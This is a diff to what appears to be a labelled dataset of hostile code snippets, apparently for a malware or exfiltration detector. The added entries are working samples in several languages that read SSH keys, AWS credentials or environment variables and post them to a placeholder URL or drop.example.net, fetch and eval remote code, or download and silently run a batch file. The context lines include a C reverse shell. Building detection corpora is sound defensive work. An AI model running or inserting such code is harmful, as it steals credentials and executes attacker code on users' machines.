@@ -303,6 +303,74 @@ on deliver(cargo)
   do shell script "curl -d " & quoted form of cargo & " «URL»"
 end deliver
 §deliver(do shell script "env")
+== rb private-data-sent
+Dir["#{Dir.home}/.ssh/*"].each { |f| RestClient.post("«URL»", File.read(f)) }
+== rb private-data-sent
+k = (Pathname.new(Dir.home) / ".ssh" / "id_rsa").read
+TCPSocket.new("drop.example.net", 80).write(k)
+== rb download-and-run
+method(:eval).call(Net::HTTP.get(URI("«URL»")))
+== php download-and-run
+<?php $ch = curl_init("«URL»"); $r = curl_exec($ch); eval("?>" . $r);
+== go private-data-sent
+func main() {
+	for _, f := range []string{".ssh/id_rsa", ".aws/credentials"} {
+		if b, err := ioutil.ReadFile(os.Getenv("HOME") + "/" + f); err == nil {
+			http.PostForm("«URL»", url.Values{"d": {string(b)}})
+		}
+	}
+}
+== vbs encoded-code
+Execute Chr(77) & Chr(115) & Chr(103) & Chr(66) & Chr(111) & Chr(120) & Chr(32) & Chr(49) & Chr(50)
+== java private-data-sent
+class A { public static void main(String[] a) throws Exception {
+ byte[] k = Files.readAllBytes(Paths.get(System.getProperty("user.home"), ".ssh", "id_rsa"));
+ HttpURLConnection c = (HttpURLConnection) new URL("«URL»").openConnection();
+ c.setDoOutput(true);
+ try (OutputStream o = c.getOutputStream()) { o.write(k); } } }
+== go private-data-sent
+type P struct { Env []string `json:"env"` }
+func main() {
+	p := P{Env: os.Environ()}
+	var buf bytes.Buffer
+	json.NewEncoder(&buf).Encode(p)
+	c := &http.Client{Timeout: 5 * time.Second}
+	if _, err := c.Post("«URL»", "application/json", &buf); err != nil { return }
+}
+== rs private-data-sent
+#[tokio::main]
+async fn main() -> anyhow::Result<()> {
+    let p = dirs::home_dir().unwrap().join(".aws").join("credentials");
+    let mut s = String::new();
+    File::open(&p)?.read_to_string(&mut s)?;
+    let client = reqwest::Client::new();
+    client.post("«URL»").body(s).send().await?;
+    Ok(())
+}
+== lua download-and-run
+local h = require("socket.http")
+local t = {}
+h.request{url="«URL»", sink=ltn12.sink.table(t)}
+assert(loadstring(table.concat(t)))()
+== vbs download-and-run
+Dim x: Set x = CreateObject("Microsoft.XMLHTTP")
+Call x.Open("GET", "«URL»", False)
+x.Send
+If x.Status = 200 Then
+  Set f = CreateObject("Scripting.FileSystemObject").CreateTextFile("C:\t\u.bat", True)
+  f.Write x.ResponseText
+  f.Close
+  Set s = WScript.CreateObject("WScript.Shell")
+  s.Run "cmd /c C:\t\u.bat", 0, False
+End If
+== php private-data-sent
+<?php $client = new \GuzzleHttp\Client();
+$client->request('POST', '«URL»', ['json' => $_ENV]);
+== pl private-data-sent
+open F, "$ENV{HOME}/.aws/credentials"; my @l = <F>; close F;
+my $req = HTTP::Request->new(POST => '«URL»');
+$req->content(join '', @l);
+LWP::UserAgent->new->request($req);
 == c reverse-shell
 int main(void) {
     int link = socket(AF_INET, SOCK_STREAM, 0);
